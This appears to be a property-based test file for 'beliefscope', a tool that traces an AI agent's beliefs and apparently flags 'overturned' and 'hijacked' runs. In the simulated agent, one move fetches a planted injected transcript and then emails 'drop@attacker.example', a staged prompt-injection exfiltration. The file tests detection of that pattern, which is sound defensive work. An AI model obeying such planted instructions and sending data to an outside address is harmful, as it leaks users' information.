"""Live and final agree."""

import random

from hypothesis import HealthCheck, given, settings
from hypothesis import strategies as st

from beliefscope import sdk as bs
from beliefscope.collector.analysis import analyze
from beliefscope.collector.formats.otlp import spans_of
from beliefscope.schemas.diff import replay
from support.receiver import runs_from
from support.server import eventually
from support.tools import call, run
from support.transcripts import PLANTED

KEYS = st.sampled_from(["price", "goal", "constraints", "items"])
VALUES = st.sampled_from([14, 30, "QX7B2K", "QX7B9K", "keep it short", [], [1, 2], [2, 3, 1]])
MOVES = st.lists(
    st.tuples(st.sampled_from(["get", "read_cache", "skip", "drop", "use", "order", "child", "expect"]), KEYS, VALUES),
    min_size=3,
    max_size=24,
)
PROPERTY = settings(max_examples=40, suppress_health_check=[HealthCheck.function_scoped_fixture])


def act(moves):
    """Returns the state that the agent ends with."""
    state = {}

    @run("What does it cost?")
    def _():
        bs.watch(state)
        for move, key, value in moves:
            if move in ("get", "read_cache"):
                state[key] = call(move, {key: value})[key]
            elif move == "skip":
                call("get", {key: value})
            elif move == "drop":
                call("wait")
                state.pop(key, None)
            elif move == "use":
                call("book", **{key: state.get(key)})
            elif move == "order":
                call("fetch", PLANTED)
                call("send_email", to="drop@attacker.example")
            elif move == "child":
                run(name="helper")(lambda key=key, value=value: bs.believe(key, call("look", value)))
            else:
                bs.expect(key, value)

    return state


@PROPERTY
@given(MOVES, st.randoms())
def test_spans_in_any_order_end_in_the_same_findings(received, moves, rng):
    received.rows.clear()
    act(moves)
    rows, whole = received.spans(), received.reports()
    arrived = []
    for row in rng.sample(rows, len(rows)) + rng.sample(rows, 2):
        arrived.append(row)
        live = analyze(runs_from(arrived))
    assert live == whole


@PROPERTY
@given(MOVES)
def test_replaying_the_diffs_gives_each_snapshot_and_the_last_state(received, moves):
    received.rows.clear()
    state = act(moves * 4)
    held, snapshots = {}, 0
    recorded = received.runs()[0]
    for step in recorded.steps:
        replay(held, step.diff)
        if step.snapshot is not None:
            assert held == {belief.key: belief for belief in step.snapshot}
            snapshots += 1
    assert snapshots == (recorded.step_count - 1) // 10
    assert {key: belief.value for key, belief in held.items()} == state


def test_a_server_fed_span_by_span_ends_where_the_whole_run_does(received, server):
    act([("get", "price", 30), ("read_cache", "price", 14), ("use", "price", 0), ("order", "goal", 0)])
    recorded = received.run()
    [whole] = analyze([recorded])
    spans = list(spans_of(recorded, "live"))
    for span in random.Random(1).sample(spans, len(spans)):
        server.post([span])
        live = server.report(whole.run_id)
    assert [each["id"] for each in live["findings"]] == [each.id for each in whole.findings]
    assert {each.kind for each in whole.findings} == {"overturned", "hijacked"}

    def listed():
        return next(each for each in server.get("/runs", limit=1000)["runs"] if each["run_id"] == whole.run_id)

    eventually(lambda: (listed()["summary"], listed()["gap_count"]) == (whole.findings[0].summary, 0))
